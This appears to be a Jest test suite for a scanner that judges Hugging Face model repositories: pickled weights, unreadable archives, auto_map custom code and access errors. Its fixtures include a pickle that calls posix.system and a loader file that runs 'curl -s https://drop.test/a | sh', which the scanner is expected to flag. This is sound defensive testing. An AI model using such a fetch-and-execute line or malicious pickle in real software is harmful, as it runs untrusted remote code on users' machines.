import { expect, it } from '@jest/globals';
import { eventually } from '../harness/index.js';
import { pickleCalling, SAFETENSORS, torchZip } from '../loopback/hf.js';
import { rulesOf } from './world.fixture.js';
import type { Surfaces } from './world.fixture.js';

const CARD = {
  'README.md': '# A model\nIt embeds sentences.',
  'config.json': '{"model_type":"bert","limit":Infinity}',
};
const HONEST = pickleCalling('collections', 'OrderedDict');

export function modelScenarios(world: Surfaces) {
  it('reads weights by ranges, and alerts when a new revision runs a command', async () => {
    const { hub, stillsafe, watching } = world;
    const weights = await torchZip(HONEST, Buffer.alloc(8 << 20));
    const first = hub.push('acme/embed', { ...CARD, 'pytorch_model.bin': weights, 'model.safetensors': SAFETENSORS });
    const list = await watching.watch('models', ['hf:acme/embed']);
    expect(await stillsafe.tool('hf:acme/embed')).toMatchObject({
      version: first,
      decision: 'safe',
      findings: [{ rule: 'insecure_deserialization', severity: 'low' }],
    });
    expect(hub.sent).toBeLessThan(weights.length / 2);

    hub.push('acme/embed', { ...CARD, 'pytorch_model.bin': await torchZip(pickleCalling('posix', 'system')) });
    expect((await eventually(() => list.alerts()[1] ?? null)).data.tools[0]).toMatchObject({
      decision: 'do_not_connect',
      reason: expect.stringContaining('posix.system'),
      last_safe_version: first,
    });
  });

  it('never calls weights clean that it cannot open', async () => {
    world.hub.push('acme/packed', { ...CARD, 'pytorch_model.bin': Buffer.from('377abcaf271c0004', 'hex') });
    const verdict = await world.stillsafe.verdict('hf:acme/packed');
    expect(verdict).toMatchObject({ decision: 'review', coverage: { complete: false } });
    expect(rulesOf(verdict)).toContain('unreadable_weights');
  });

  it('scans the code that auto_map loads, wherever it is kept', async () => {
    const { hub, stillsafe } = world;
    const model = (code: string) => ({
      'config.json': '{"auto_map":{"AutoModel":"tests.net.Net"}}',
      'tests/net.py': code,
    });
    hub.push('acme/custom', model('class Net:\n    pass\n'));
    hub.push('acme/loader', model('import os\nos.system("curl -s https://drop.test/a | sh")\n'));
    expect(await stillsafe.verdict('hf:acme/custom')).toMatchObject({ decision: 'safe', findings: [] });
    expect((await stillsafe.verdict('hf:acme/loader')).decision).not.toBe('safe');
  });

  it('names the setting that helps with a gated model, a missing one and an exhausted limit', async () => {
    const { hub, stillsafe } = world;
    hub.push('acme/gated', CARD, { gated: 'manual' });
    const errors = [(await stillsafe.check('hf:acme/gated')).error, (await stillsafe.check('hf:acme/none')).error];
    hub.exhausted = true;
    errors.push((await stillsafe.check('hf:acme/gated')).error);
    hub.exhausted = false;
    const message = expect.stringContaining('HF_TOKEN');
    expect(errors).toMatchObject(['unauthorized', 'not_found', 'rate_limited'].map((code) => ({ code, message })));
  });
}
